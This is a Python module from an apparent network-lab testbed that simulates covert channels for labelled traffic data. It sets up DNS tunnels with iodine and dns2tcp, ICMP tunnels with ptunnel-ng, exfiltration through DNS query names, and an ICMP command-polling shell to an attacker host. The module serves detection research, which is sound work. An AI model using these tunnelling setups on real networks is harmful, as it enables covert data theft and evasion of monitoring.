"""Data that hides in DNS or ICMP."""

import socket
from collections.abc import Iterator
from contextlib import ExitStack, contextmanager, suppress

from flowjury.lab.actor import Raid
from flowjury.lab.attacks.floods import checksum
from flowjury.lab.clients import SSH
from flowjury.lab.scripted_sessions import End, datagrams, dns_message
from flowjury.lab.testbed.filesystem import PASSWORD, USER, write
from flowjury.lab.testbed.machine import FILES
from flowjury.lab.testbed.servers import is_listening
from flowjury.lab.testbed.wan_link import round_trip

_NEAR_PORT = 2200


@contextmanager
def _through_dns(raid: Raid, note: str) -> Iterator[str]:
    """The name server to use: the attacker's, a public one, or an inside one that forwards."""
    remote, forwarder = raid.actor.remote.address, raid.cast.servers[0].address
    server = raid.draw.choice((remote, raid.cast.provider.address, forwarder))
    routes = [(raid.host.address, server)] + [(forwarder, remote)] * (server == forwarder)
    with ExitStack() as marks:
        for route in routes:
            marks.enter_context(raid.marked("dns_tunnel", route, "udp", note, 53))
        yield server


def _await(raid: Raid, port: int, remote: bool = False) -> None:
    with raid.world.machines.on(raid.actor.remote if remote else raid.host):
        while not is_listening(port):
            raid.pause(0.1)


def _session(raid: Raid, near_end: str) -> None:
    """An SSH session to the attacker's host, through the port that `near_end` opens."""
    rate = raid.rate(slow=(0.1, 0.3), fast=(0.5, 2))
    steps = (
        f"echo 'seq {raid.draw.size(5, 1500)} #{'x' * raid.draw.size(1, 2000)}';"
        f" sleep {raid.draw.expovariate(rate):.2f}"
        for _ in range(min(int(raid.left * rate * 2) + 5, 2000))
    )
    script = write(f"tmp/{raid.draw.word(12)}", *steps)
    for _ in raid.every(2):  # a tunnel gives up if a packet of its handshake is lost
        with raid.running(f"{near_end} 2>/dev/null"):
            _await(raid, _NEAR_PORT)
            raid.run(f"sh {script} | sshpass -p {PASSWORD} {SSH} -p {_NEAR_PORT} {USER}@127.0.0.1")


def _far_sshd(raid: Raid) -> str:
    return f"/usr/sbin/sshd -D -f {FILES}/{raid.cast.branch.name}/sshd.conf"


def iodine(raid: Raid) -> None:
    """IP over DNS, with datagrams of many sizes inside."""
    draw, actor = raid.draw, raid.actor
    record = draw.choice(("NULL", "TXT", "CNAME", "MX", "SRV", "A"))
    rate, inner = raid.rate(slow=(0.3, 1), fast=(2, 8)), "100.64.0.1"
    far_end = f"iodined -f -c -P {PASSWORD} {inner} {actor.domain} 2>/dev/null"
    with (
        raid.running(far_end, actor.remote),
        _through_dns(raid, f"{record}, {rate:.1f}/s") as server,
    ):
        _await(raid, 53, remote=True)
        options = f"-f -r -P {PASSWORD} -T {record} -M {draw.choice((100, 200, 255))} -m 200"
        with (
            raid.running(f"iodine {options} {server} {actor.domain} 2>/dev/null"),
            socket.socket(type=socket.SOCK_DGRAM) as sender,
        ):
            for _ in raid.every(1 / rate, 0.9):
                with suppress(OSError):  # until the tunnel is up
                    sender.setsockopt(socket.SOL_SOCKET, socket.SO_BINDTODEVICE, b"dns0")
                    sender.sendto(draw.randbytes(draw.size(20, 600)), (inner, 9))


def dns2tcp(raid: Raid) -> None:
    """An SSH session over DNS."""
    actor, record = raid.actor, raid.draw.choice(("TXT", "KEY"))
    settings = write(
        f"tmp/{raid.draw.word(12)}",
        f"listen = {actor.remote.address}\nport = 53\ndomain = {actor.domain}",
        "resources = ssh:127.0.0.1:22",
    )
    far_end = f"{_far_sshd(raid)} & dns2tcpd -F -f {settings} 2>/dev/null"
    with raid.running(far_end, actor.remote), _through_dns(raid, record) as server:
        _await(raid, 53, remote=True)
        _await(raid, 22, remote=True)
        _session(raid, f"dns2tcpc -z {actor.domain} -r ssh -l {_NEAR_PORT} -T {record} {server}")


def dns_leak(raid: Raid) -> None:
    """A file that leaves in the names of queries. Scripted."""
    draw, actor = raid.draw, raid.actor
    rate, kind = raid.rate(slow=(0.4, 2), fast=(3, 15)), draw.choice((1, 1, 5, 15, 16))
    letters = draw.choice(("0123456789abcdef", "abcdefghijklmnopqrstuvwxyz234567"))
    length, labels, new_ports = draw.randint(18, 60), draw.randint(1, 3), draw.chance(0.6)
    near = End(raid.host, port=0 if new_ports else draw.randint(10000, 30000))
    route, note = (raid.host.address, actor.remote.address), f"{labels}x{length}, {rate:.1f}/s"
    with raid.marked("dns_tunnel", route, "udp", note, 53):
        for number in raid.every(1 / rate, draw.uniform(0, 0.8)):
            name = ".".join([*(draw.word(length, letters) for _ in range(labels)), actor.domain])
            text = draw.word(draw.size(16, 60), letters).encode()
            named = bytes([len(text)]) + text
            answer = {
                1: draw.randbytes(4),
                5: named + b"\0",
                15: b"\0\n" + named + b"\0",
                16: named,
            }
            with datagrams(raid, End(actor.remote, port=53), near) as line:
                line.exchange(
                    dns_message(number, name, kind),
                    dns_message(number, name, kind, (answer[kind],)),
                )


def ptunnel(raid: Raid) -> None:
    """An SSH session over echo requests and replies."""
    remote = raid.actor.remote
    with (
        raid.running(f"{_far_sshd(raid)} & ptunnel-ng -r127.0.0.1 -R22 2>/dev/null", remote),
        raid.marked("icmp_tunnel", (raid.host.address, remote.address), "icmp", "SSH"),
    ):
        _await(raid, 22, remote=True)
        _session(raid, f"ptunnel-ng -p {remote.address} -l {_NEAR_PORT} -r127.0.0.1 -R22")


def icmp_shell(raid: Raid) -> None:
    """Echo requests that poll for orders, and replies that bring them. Scripted."""
    draw, remote = raid.draw, raid.actor.remote
    rate, busy = raid.rate(slow=(0.4, 1.5), fast=(2, 15)), draw.uniform(0.3, 1)
    session, most = draw.randbytes(2), draw.choice((64, 500, 1400))
    raid.run("echo 1 >/proc/sys/net/ipv4/icmp_echo_ignore_all", remote)
    with raid.world.machines.on(remote):
        far = socket.socket(socket.AF_INET, socket.SOCK_RAW, socket.IPPROTO_ICMP)
    with (
        far,
        socket.socket(socket.AF_INET, socket.SOCK_RAW, socket.IPPROTO_ICMP) as near,
        raid.marked("icmp_tunnel", (raid.host.address, remote.address), "icmp", f"{rate:.1f}/s"),
    ):
        for number in raid.every(1 / rate, draw.uniform(0, 0.7)):
            for sender, kind, target in ((near, b"\x08\0", remote), (far, b"\0\0", raid.host)):
                data = draw.randbytes(draw.size(8, most) * draw.chance(busy))
                rest = session + (number & 0xFFFF).to_bytes(2) + data
                sender.sendto(kind + checksum(kind + rest) + rest, (target.address, 0))
                raid.pause(round_trip(remote.address) / 2)
